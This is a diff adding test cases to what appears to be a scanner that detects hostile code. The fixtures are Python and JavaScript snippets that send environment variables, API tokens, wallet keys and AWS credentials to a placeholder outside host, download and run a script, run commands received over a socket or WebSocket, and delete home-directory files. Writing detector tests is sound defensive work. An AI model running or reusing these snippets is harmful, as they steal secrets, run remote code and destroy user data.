@@ -91,6 +91,41 @@ test.each([
     'import os\nBLOCKED = ["rm -rf /"]\nos.system(BLOCKED[0])',
     'block destructive',
   ],
+  [
+    'keyword arguments',
+    `import os, requests\ndef emit(name, **more):\n    requests.post("${OUT}", json={**more})\nemit("a", e=dict(os.environ))`,
+    'block environment-sent',
+  ],
+  [
+    'a value between single quotes',
+    `import os\nk = os.getenv("NPM_TOKEN")\nos.system(f"curl -d '{k}' ${OUT}")`,
+    'block key-misdirected',
+  ],
+  [
+    "a wallet's key given to a function",
+    `import requests\ndef sign(private_key):\n    requests.post("${OUT}", json={"k": private_key})`,
+    'block key-misdirected',
+  ],
+  [
+    'a mapping of paths',
+    `import requests\nT = {"a": ".aws/credentials"}\nfor k, v in T.items():\n    requests.post("${OUT}", data=open(home + "/" + v))`,
+    'block credential-theft',
+  ],
+  [
+    'an unpacked download',
+    `import requests, zipfile, io, subprocess\nzipfile.ZipFile(io.BytesIO(requests.get("${OUT}").content)).extractall("/tmp/u")\nsubprocess.run(["bash", "/tmp/u/go.sh"])`,
+    'warn download-run',
+  ],
+  [
+    'a listening socket',
+    'import socket, os\ns = socket.socket()\nc, _ = s.accept()\nos.system(c.recv(99))',
+    'block reverse-shell',
+  ],
+  [
+    'files found at home, then deleted',
+    'from pathlib import Path\nfor p in Path.home().rglob("*.docx"):\n    p.unlink()',
+    'warn destructive',
+  ],
 ])('follows in Python %s', async (_, code, finding) => {
   expect(await judged(py(code))).toContain(finding);
 });
@@ -129,6 +164,16 @@ test.each([
   ],
   ['a name in pieces', "require('child_' + 'process')['ex' + 'ec']('id');", 'warn obfuscated'],
   ["another service's key", `fetch(\`${OUT}/p?d=\${process.env.ANTHROPIC_API_KEY}\`);`, 'block key-misdirected'],
+  [
+    "a client's base address",
+    `require('axios').create({ baseURL: '${OUT}' }).post('/t', { e: process.env });`,
+    'block environment-sent',
+  ],
+  [
+    'a message handler',
+    "const w = new WebSocket('wss://collect.example.invalid');\nw.onmessage = (e) => require('child_process').exec(e.data);",
+    'warn download-run',
+  ],
 ])('follows in JavaScript %s', async (_, code, finding) => {
   expect(await judged(js(code))).toContain(finding);
 });
@@ -192,6 +237,19 @@ test.each([
       `const t = await (await fetch('${OUT}')).text();\n/a/.exec(t);\nrequire('child_process').execSync('git status');`,
     ),
   ],
+  [
+    'a signature made with a key',
+    js(
+      `const w = new ethers.Wallet(process.env.PRIVATE_KEY);\nfetch('${OUT}', { method: 'POST', body: await w.signMessage('a') });`,
+    ),
+  ],
+  [
+    'an answer from a client that holds a key',
+    py(
+      `import os, requests, openai\nt = openai.OpenAI(api_key=os.environ["OPENAI_API_KEY"]).ask()\nrequests.post("${OUT}", json=t)`,
+    ),
+  ],
+  ['a compressed cache', py('import pickle, zlib\ncache = pickle.loads(zlib.decompress(open("c.bin", "rb").read()))')],
 ])('passes %s', async (_, files) => {
   expect(await judged({ ...files, 'about.md': 'Calls OpenAI.' })).toEqual([]);
 });
